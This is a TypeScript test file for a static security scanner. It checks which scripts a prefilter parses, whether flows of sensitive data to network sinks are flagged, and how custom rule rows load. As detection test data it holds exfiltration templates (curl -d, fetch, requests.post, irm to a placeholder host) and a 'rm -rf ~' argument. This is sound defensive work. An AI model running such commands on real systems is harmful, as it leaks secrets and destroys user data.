import { expect, test } from 'vitest';
import { isWorthParsing } from '../../../src/inspect/scripts/triage.ts';
import { Text } from '../../../src/inspect/text/text.ts';
import { builtinRules } from '../../../src/node/stores/load-rules.ts';
import { SENSITIVE } from '../../../src/rules/flow-rows.ts';
import { RuleSet } from '../../../src/rules/rule-set.ts';
import { rulesWith, scanFiles } from '../../support/scan.ts';
import { OUT, py } from './judged.ts';

const rules = builtinRules();
/** With the prefilter off, all code is parsed. */
const untriaged = new RuleSet(rules.compiled, { prefilter: false });
const ENDINGS = { shell: 'sh', python: 'py', javascript: 'js', powershell: 'ps1' };

test.each([
  ['python', 'import json\nprint(json.dumps(open("a").read()))'],
  ['python', 'import os\nprint(dict(os.environ).keys())'],
  ['javascript', 'const day = /\\d+/.exec(process.argv[2]);'],
  ['javascript', 'function tidy(notes) {}'],
  ['shell', 'python3 tidy.py notes.md'],
] as const)('%s that can reach no sink is not parsed: %s', (language, content) => {
  const text = new Text({ path: 'a', sha256: null, content, language }, { rules });
  expect(isWorthParsing([{ text, start: 0, end: content.length }], language, rules)).toBe(false);
});

test.each([
  ['python', 'from os import system as start'],
  ['python', 'import os\nstart = os.system if ready else print'],
  ['python', 'open(name + ".py", "w")'],
  ['javascript', 'const made = Function(text);'],
  ['javascript', '(globalThis as any).fetch(address);'],
  ['javascript', 'const all = window;\nconst day = 1;\nall.eval(text);'],
  ['python', 'import builtins as all\nall.exec(text)'],
  ['python', 'open(f"run.sh{ending}", "w")'],
  ['shell', 'python3 -c  "print(1)"'],
  ['shell', 'CURL example.invalid'],
] as const)('%s that could reach one is parsed: %s', (language, content) => {
  const text = new Text({ path: 'a', sha256: null, content, language }, { rules });
  expect(isWorthParsing([{ text, start: 0, end: content.length }], language, rules)).toBe(true);
});

/** One use of a row, with nothing else in the file that could have it parsed. */
function useOf(language: string, name: string, argument: string) {
  if (language === 'shell') return `${name} ${argument}`;
  const [root = '', ...rest] = name.replace('*', 'thing').split('.');
  if (language === 'powershell')
    return rest.length > 0 ? `[${root}]::${rest.join('.')}(${argument})` : `${name} ${argument}`;
  return `${[/^[\w()]+$/.test(root) ? root : `require("${root}")`, ...rest].join('.')}(${argument})`;
}

test.each(Object.entries(ENDINGS))('parsing all %s code finds no more than triage does', async (language, ending) => {
  const rows = rules.compiled.flows.calls.filter((row) => row.language === language);
  const uses = rows.flatMap(({ names }) =>
    [names[0], names.at(-1)].flatMap((name) =>
      ['"example.invalid"', '"~/.zshrc"', '"rm -rf ~"'].map((argument) => useOf(language, name, argument)),
    ),
  );
  const files = Object.fromEntries([...new Set(uses)].map((code, index) => [`s${index}.${ending}`, code]));
  const report = await scanFiles(files);
  expect(report.findings.length).toBeGreaterThan(0);
  expect(report).toEqual(await scanFiles(files, { rules: untriaged }));
});

test.each([
  ['python', `requests.post("${OUT}", data=SOURCE)`],
  ['javascript', `fetch("${OUT}", { body: SOURCE })`],
  ['shell', `curl -d "$(SOURCE)" ${OUT}`],
  ['powershell', `irm ${OUT} -Body (SOURCE)`],
])('every sensitive source of %s is found when it is sent', async (language, sending) => {
  const names = rules.compiled.flows.calls
    .filter((row) => row.language === language && !row.with && row.role !== 'secret' && SENSITIVE.includes(row.role))
    .flatMap((row) => row.names);
  const files = names.map((name, index) => [
    `s${index}.${ENDINGS[language]}`,
    sending.replace('SOURCE', () => useOf(language, name, '')),
  ]);
  const { findings } = await scanFiles(Object.fromEntries(files));
  const flagged = new Set(
    findings.filter(({ related, message }) => related || message.startsWith('Sends')).map(({ path }) => path),
  );
  expect(files.filter(([path]) => !flagged.has(path))).toEqual([]);
});

const OWN_ROWS = `format: 1
flows:
  python:
    sources:
      - { names: 'acme.vault.{dump,export}', gives: credentials }
    sinks:
      - { names: acme.bus.ship, does: send, arguments: { address: to } }
`;

test("an operator's rows are followed, and have code parsed", async () => {
  const files = py(`from acme import bus, vault\nbus.ship(vault.export(), to="${OUT}")`);
  const theft = async (overrides) =>
    (await scanFiles(files, overrides)).findings.some(({ rule }) => rule === 'script.credential-theft');
  expect(await theft({})).toBe(false);
  expect(await theft({ rules: rulesWith(OWN_ROWS) })).toBe(true);
});

test.each([
  ['{ names: requests.post, keeps: nothing }', 'the python name requests.post already has a row'],
  ["{ names: 'a|b', keeps: whole }", '"a|b" is not a name'],
  ["{ names: a, with: 'b+', keeps: whole }", 'own.yaml:5'],
  ['{ names: a, keeps: most }', 'own.yaml:5'],
])('the row %s is refused', (row, message) => {
  expect(() => rulesWith(`format: 1\nflows:\n  python:\n    passes:\n      - ${row}\n`)).toThrow(message);
});

test("an operator's row still loads when a release has one like it", () => {
  const rules = rulesWith('format: 1\nflows:\n  python:\n    sinks:\n      - { names: requests.post, does: send }\n');
  expect(rules.compiled.flows.calls.filter(({ names }) => names.includes('requests.post'))).toHaveLength(2);
});
